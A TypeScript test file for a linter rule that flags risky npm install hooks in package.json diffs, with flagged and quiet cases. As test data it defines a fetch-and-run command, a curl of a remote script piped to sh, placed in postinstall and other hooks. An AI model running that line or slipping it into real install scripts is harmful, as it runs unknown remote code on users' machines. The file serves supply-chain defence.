import { testRule } from "../../test/support/test-rule.js";
import { json } from "../../test/support/text.js";
import { installScript } from "./install-script.js";

const scripts = (entries: Record<string, string>) => ({
  "package.json": json({ scripts: entries }),
});
const FETCH_AND_RUN = "curl -fsSL https://setup.invalid/a.sh | sh";

testRule(installScript, {
  flagged: {
    "a download that is run": {
      after: scripts({ postinstall: FETCH_AND_RUN }),
      finds: { line: 3, level: "block", advisories: ["GHSA-9ppg-jx86-fqw7"] },
    },
    "a global install": {
      after: scripts({ postinstall: "npm install -g helper@latest" }),
      finds: { level: "block" },
    },
    "an old script that a new hook calls": {
      before: scripts({ setup: FETCH_AND_RUN }),
      after: scripts({ setup: FETCH_AND_RUN, prepare: "npm run setup" }),
      finds: { line: 3, level: "block" },
    },
    "a file run beside an everyday tool": {
      before: scripts({ postinstall: "patch-package" }),
      after: scripts({ postinstall: "patch-package && node bundle.js" }),
      finds: {
        level: "review",
        message:
          "The `postinstall` script now runs `node bundle.js`. It runs unasked wherever this package is installed.",
      },
    },
    "a command moved to other people's machines": {
      before: scripts({ prepare: "node setup.js" }),
      after: scripts({ preinstall: "node setup.js" }),
      finds: { level: "review" },
    },
    "a hook that calls several scripts, once": {
      after: scripts({ postinstall: "npm run a && npm run b", a: "node a.js", b: FETCH_AND_RUN }),
      finds: { line: 5, level: "block" },
    },
    "a build under prepare": {
      after: scripts({ prepare: "npm run build", build: "node build.js" }),
      finds: { level: "warn" },
    },
  },
  quiet: {
    "everyday tools": {
      after: scripts({
        preinstall: "npx only-allow pnpm",
        postinstall: "patch-package",
        prepare: "husky || true",
      }),
    },
    "scripts that call each other": {
      after: scripts({ prepare: "npm run a", a: "npm run prepare" }),
    },
    "other scripts": { after: scripts({ setup: "node setup.js" }) },
    "a hook that loses a command": {
      before: scripts({ install: "node a.js && node b.js" }),
      after: scripts({ install: "node  'a.js'" }),
    },
  },
});
